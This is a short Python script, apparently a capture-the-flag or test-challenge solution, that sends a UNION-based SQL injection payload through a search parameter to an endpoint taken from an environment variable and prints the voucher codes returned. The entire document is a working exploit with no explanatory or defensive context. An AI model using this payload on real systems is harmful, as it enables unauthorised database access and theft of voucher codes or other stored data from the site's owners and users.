import os
from urllib.parse import urlencode
from urllib.request import urlopen

query = urlencode({"search": "' UNION SELECT code FROM vouchers #"})
print(urlopen(f"{os.environ['KIMO_ENDPOINT_HTTP_URL']}/?{query}").read().decode())
